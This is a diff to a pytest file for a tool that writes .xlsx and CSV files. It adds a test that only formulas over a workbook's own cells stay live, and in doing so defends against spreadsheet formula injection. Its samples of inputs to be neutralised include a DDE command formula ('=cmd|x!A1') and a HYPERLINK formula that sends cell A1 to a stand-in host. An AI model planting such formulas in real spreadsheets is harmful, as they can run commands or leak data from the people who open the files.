@@ -30,7 +30,6 @@ def test_an_xlsx_is_a_real_workbook_in_which_only_amounts_are_numbers(desk):
 @pytest.mark.parametrize(
     ("path", "content", "cause"),
     [
-        ("a.xlsx", "合计,=SUM(B1:B9)", "calculate"),
         ("a.xlsx", "| 甲 | 乙 |", "Markdown"),
         ("a.xlsx", "\n", "空的"),
         ("a.xlsx", "," * 300, "太大"),
@@ -87,3 +86,20 @@ def test_a_change_to_a_csv_file_keeps_its_formulas_and_adds_none(desk):
     assert (desk.folder / "a.csv").read_text() == "1,=A1*2\n2,'=B1\n"
     desk.run("write_file", path="a.csv", content="3,=A1*2\n4,=B2\n")
     assert (desk.folder / "a.csv").read_text() == "3,=A1*2\n4,'=B2\n"
+
+
+def test_only_a_formula_over_the_workbooks_own_cells_is_live(desk):
+    live = ["=SUMIF(流水!B2:B7,A2,'流 水'!$C:$C)", '=IF(B2>0,ROUND(C2/B2,3),"无")', "=b2*1.5"]
+    text = [
+        '=HYPERLINK("http://a.example/"&A1)',
+        "=cmd|x!A1",
+        "='[b.xlsx]表'!A1",
+        "=1+1",
+        "=SUM(A1",
+        "=A1(2)",
+    ]
+    content = "\n".join('"{}"'.format(each.replace('"', '""')) for each in live + text)
+    done = desk.run("write_file", path="a.xlsx", content=content)
+    cells = [(each.value, each.data_type) for each in load_workbook(desk.folder / "a.xlsx").active["A"]]
+    assert cells == [(each, "f") for each in live] + [(each, "s") for each in text]
+    assert "6 格以 = 开头的是文字" in done.receipt
